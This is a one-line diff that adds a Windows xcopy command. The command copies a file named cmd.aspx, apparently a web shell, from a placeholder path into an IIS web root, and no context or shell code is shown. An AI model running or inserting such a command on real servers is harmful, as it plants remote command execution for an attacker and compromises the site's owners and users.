@@ -1,0 +1,1 @@
+xcopy /Y C:\nowhere\cmd.aspx Q:\inetpub\wwwroot\
